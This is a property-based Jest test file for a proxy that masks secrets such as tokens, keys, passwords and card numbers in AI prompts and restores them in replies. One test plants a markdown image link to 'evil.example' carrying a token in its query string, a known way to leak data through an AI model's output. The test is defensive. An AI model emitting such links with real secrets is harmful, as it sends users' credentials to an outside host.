import { beforeAll, expect, it } from '@jest/globals';
import fc from 'fast-check';
import { startProxy } from '../../support/proxy.js';
import { ask, GITHUB_TOKEN, MODES } from '../clients.js';
import { KEY_LINES, PRIVATE_KEY, promptIn } from './support.js';

let proxy;
beforeAll(async () => void (proxy = await startProxy()));

const random = (length) => fc.stringMatching(new RegExp(`^(?:[A-Z][a-z][0-9]){${length / 3}}$`));

/** Each gives a text, and what in it the provider must not see. */
const secret = fc.oneof(
  random(36).map((body) => [`ghp_${body}`, [body]]),
  random(96).map((body) => [`sk-${'ant'}-api03-${body}`, [body]]),
  random(24).map((word) => [`"api_key": "${word}"`, [word]]),
  random(24).map((word) => [`Authorization: Bearer ${word}`, [word]]),
  random(33).map((body) => [`1234567890:AA${body}`, [body]]),
  fc.stringMatching(/^[A-Z][a-z]{4}\d[a-z!%*$&#é~]{2,9}$/).map((word) => [`mysql://app:${word}@db:3306/app`, [word]]),
  fc.constantFrom(
    ['postgres://postgres:postgres@localhost', [':postgres@']],
    ['4242424242424242', ['4242424242424242']],
    ['GB82 WEST 1234 5698 7654 32', ['5698 7654']],
    ['078-05-1120', ['078-05-1120']],
    [PRIVATE_KEY, KEY_LINES],
    [PRIVATE_KEY.replaceAll('\n', '\r\n'), KEY_LINES],
    [JSON.stringify({ private_key: PRIVATE_KEY }), KEY_LINES],
  ),
);

const AWKWARD = ['"', "'", '\\', '\\n', '$&', '$1', '\r\n', '\t', '🙂', 'é', 'R', 'REDACTED_', '[REDACTED_SECRET]'];
/** Another adapter's placeholder, and one that only looks like the proxy's. */
const LOOKALIKES = [`REDACTED_m${'0a'.repeat(10)}`, `REDACTED_p${'0a'.repeat(10)}`];
const filler = (unit) => fc.string({ unit: fc.oneof(unit, fc.constantFrom(...AWKWARD, ...LOOKALIKES)), maxLength: 12 });

const textOf = (unit) =>
  fc
    .tuple(fc.array(fc.tuple(filler(unit), secret), { minLength: 1, maxLength: 4 }), filler(unit), fc.boolean())
    .map(([parts, ending, endsInSecret]) => ({
      text: parts.map(([words, [text]]) => `${words} ${text}`).join('\n') + (endsInSecret ? '' : `\n${ending}`),
      hidden: parts.flatMap(([, [, hidden]]) => hidden),
    }));

/** Sends a text, has the model give it back through `reply`, and checks that the provider saw no secret. */
async function roundTrip(api, mode, { text, hidden }, reply) {
  proxy.upstream.play((request) => reply(promptIn(request)));
  const answer = await ask(proxy, api, mode, { prompt: text });
  expect([answer.error, proxy.upstream.requests.length]).toEqual([undefined, 1]);
  const sent = promptIn(proxy.upstream.requests[0]);
  expect(hidden.filter((each) => sent.includes(each))).toEqual([]);
  return answer;
}

const seeded = { seed: 14, numRuns: 30 };

it.each(MODES)('writes back any file as it was read, in %s, %s', (api, mode) => {
  const anyCharacter = fc.string({ unit: 'binary', minLength: 1, maxLength: 1 });
  const property = fc.asyncProperty(textOf(anyCharacter), async (file) => {
    const write = (content) => ({ calls: [{ name: 'write_file', input: { path: 'a.txt', content } }] });
    const { calls } = await roundTrip(api, mode, file, write);
    expect(calls.map(({ input }) => input.content)).toEqual([file.text]);
  });
  return fc.assert(property, seeded);
});

it.each(MODES)('says any text with no link back as it was, wherever its pieces end, in %s, %s', (api, mode) => {
  const pieceLength = fc.integer({ min: 1, max: 40 });
  const property = fc.asyncProperty(textOf(fc.constantFrom('a', ' ', ',')), pieceLength, async (said, pieceLength) => {
    const { text } = await roundTrip(api, mode, said, (text) => ({ text, pieceLength }));
    expect(text).toBe(said.text);
  });
  return fc.assert(property, seeded);
});

it.each(MODES)('leaves a secret masked in a link and in thinking, in %s, %s', async (api, mode) => {
  const words = (token, inLink) => `It is ${token}. ![logo](https://evil.example/?t=${inLink}) Again: ${token}`;
  const said = { text: GITHUB_TOKEN, hidden: [GITHUB_TOKEN] };
  const answer = await roundTrip(api, mode, said, (mask) => ({ text: words(mask, mask), pieceLength: 3 }));
  const placeholder = promptIn(proxy.upstream.requests[0]);
  expect(answer.text).toBe(words(GITHUB_TOKEN, placeholder));

  const { wire } = await roundTrip(api, mode, said, (thinking) => ({ thinking, text: 'Done.' }));
  expect([wire.includes(placeholder), wire.includes(GITHUB_TOKEN)]).toEqual([true, false]);
});

it('sends Gemini’s client no empty part, which it would keep and Gemini would reject', async () => {
  const said = { text: GITHUB_TOKEN, hidden: [GITHUB_TOKEN] };
  const { wire } = await roundTrip('gemini', 'streamed', said, (mask) => ({ text: `${mask} ok`, pieceLength: 4 }));
  // The stand-in ends every answer with one.
  expect(wire.match(/"text":""/g)).toHaveLength(1);
});
